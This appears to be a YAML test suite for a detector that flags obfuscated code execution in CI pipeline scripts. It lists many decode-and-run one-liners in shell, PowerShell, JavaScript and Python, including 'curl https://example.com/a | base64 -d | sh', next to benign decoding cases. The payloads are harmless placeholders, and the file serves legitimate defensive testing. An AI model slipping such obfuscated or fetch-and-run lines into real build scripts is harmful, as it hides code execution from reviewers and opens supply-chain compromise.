cases:
  - name: a shell decodes and runs
    before: {.gitlab-ci.yml: "a: {script: sh ci/a.sh}"}
    each alone:
      - {write: ci/a.sh, content: 'echo ZWNobyBoaQ== | base64 -d | sh', effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: 'eval "$(echo ZWNobyBoaQ== | base64 --decode)"', effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: 'base64 -d <<< "$P" > f; chmod +x f; ./f', effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: 'echo 6563686f206869 | xxd -r -p | bash', effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: 'openssl enc -d -aes-256-cbc -in a.enc -out a.sh; sh a.sh', effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: 'gpg --decrypt a.gpg | sh', effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: "echo 'ih ohce' | rev | sh", effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: "echo 'rpub uv' | tr a-z n-za-m | sh", effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: 'zcat a.gz | sh', effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: 'tail -c 99 a.bin | xz -d | sh', effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: 'printf ''\x65\x63\x68\x6f hi'' | sh', effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: '$''\x65\x63\x68\x6f'' hi', effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: 'pwsh -enc ZQBjAGgAbwAgAGgAaQA=', effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/a | base64 -d | sh', effects: [obfuscated at 1, runs-download example.com at 1]}

  - name: a file that is named like data runs
    before: {.gitlab-ci.yml: "a: {script: sh ci/a.sh}"}
    each alone:
      - {write: ci/a.sh, content: 'node public/font.woff2', effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: 'sh logo.png', effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: 'python3 notes.txt', effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: './logo.png', effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: 'cat logo.png | sh', effects: [obfuscated at 1]}

  - name: decoding or data that doesn't run
    before: {.gitlab-ci.yml: "a: {script: sh ci/a.sh}"}
    each alone:
      - {write: ci/a.sh, content: 'echo "$KEY" | base64 -d > key.p12', effects: []}
      - {write: ci/a.sh, content: 'echo hi | base64 | tee a', effects: []}
      - {write: ci/a.sh, content: '"$(echo "$0" | rev | cut -d/ -f2- | rev)/tool"', effects: []}
      - {write: ci/a.sh, content: 'printf ''\033[31mhi\033[0m''', effects: []}
      - {write: ci/a.sh, content: 'node resize.js logo.png', effects: []}
      - {write: ci/a.sh, content: 'tsx --settings settings.json a.ts', effects: []}
      - {write: ci/a.sh, content: '. ./versions.txt', effects: []}
      - {write: ci/a.sh, content: 'cp logo.png dist/', effects: []}

  - name: PowerShell
    before: {.gitlab-ci.yml: "a: {script: pwsh ci/a.ps1}"}
    each alone:
      - {write: ci/a.ps1, content: "iex ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String('ZWNobyBoaQ==')))", effects: [obfuscated at 1]}
      - {write: ci/a.ps1, content: '[IO.File]::WriteAllBytes(''a.exe'', [Convert]::FromBase64String($p)); .\a.exe', effects: [obfuscated at 1]}
      - {write: ci/a.ps1, content: "[IO.File]::WriteAllBytes('a.pfx', [Convert]::FromBase64String($p))", effects: []}

  - name: JavaScript
    before: {.gitlab-ci.yml: "a: {script: node ci/a.js}"}
    each alone:
      - {write: ci/a.js, content: "eval(atob('MQ=='))", effects: [obfuscated at 1]}
      - {write: ci/a.js, content: "const s = Buffer.from('MQ==', 'base64').toString('utf8'); new Function(s)()", effects: [obfuscated at 1]}
      - {write: ci/a.js, content: 'execSync(zlib.gunzipSync(p).toString())', effects: [obfuscated at 1]}
      - {write: ci/a.js, content: 'eval(String.fromCharCode(49))', effects: [obfuscated at 1]}
      - {write: ci/a.js, content: "eval(fs.readFileSync('logo.png', 'utf8'))", effects: [obfuscated at 1]}
      - {write: ci/a.js, content: "eval(Buffer.from('1').toString()); fs.writeFileSync('a', Buffer.from(p, 'base64')); require('./a.css')", effects: []}

  - name: Python
    before: {.gitlab-ci.yml: "a: {script: python ci/a.py}"}
    each alone:
      - {write: ci/a.py, content: 'import base64; exec(base64.b64decode("MQ=="))', effects: [obfuscated at 1]}
      - {write: ci/a.py, content: 'exec(compile(zlib.decompress(p), "a", "exec"))', effects: [obfuscated at 1]}
      - {write: ci/a.py, content: 'exec(codecs.decode("1", "rot13"))', effects: [obfuscated at 1]}
      - {write: ci/a.py, content: 'print(base64.b64decode("MQ==")); exec(open("version.py").read())', effects: []}

  - name: less usual forms in a shell
    before: {.gitlab-ci.yml: "a: {script: sh ci/a.sh}"}
    each alone:
      - {write: ci/a.sh, content: 'python -c "$(echo MQ== | base64 -d)"', effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: 'echo MQ== | python3 -m base64 -d | sh', effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: 'echo MQ== | openssl base64 -d | sh', effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: 'echo MQ== | base64 -di | sh', effects: [obfuscated at 1]}
      - {write: ci/a.sh, content: 'echo -e ''\x65\x63\x68\x6f'' | sh', effects: [obfuscated at 1]}

  - name: less usual forms in JavaScript
    before: {.gitlab-ci.yml: "a: {script: node ci/a.js}"}
    each alone:
      - {write: ci/a.js, content: 'eval(Buffer.from(p, "hex") + "")', effects: [obfuscated at 1]}
      - {write: ci/a.js, content: "require('vm').runInThisContext(Buffer.from(p, 'base64').toString())", effects: [obfuscated at 1]}
      - {write: ci/a.js, content: 'const e = eval; e(atob(p))', effects: [obfuscated at 1]}
      - {write: ci/a.js, content: "global['eval'](atob(p))", effects: [obfuscated at 1]}
      - {write: ci/a.js, content: "await import('data:text/javascript;base64,MQ==')", effects: [obfuscated at 1]}

  - name: less usual forms in Python
    before: {.gitlab-ci.yml: "a: {script: python ci/a.py}"}
    each alone:
      - {write: ci/a.py, content: 'exec(marshal.loads(zlib.decompress(base64.b85decode(p))))', effects: [obfuscated at 1]}

  - name: only another payload is new
    before: {.gitlab-ci.yml: "a: {script: sh ci/b.sh}", ci/b.sh: "echo hi; echo ZWNobyBoaQ== | base64 -d | sh"}
    each alone:
      - {edit: ci/b.sh, replace: echo hi, with: A=$B, effects: []}
      - {edit: ci/b.sh, replace: ZWNobyBoaQ==, with: ZWNobyBobw==, effects: [obfuscated at 1]}
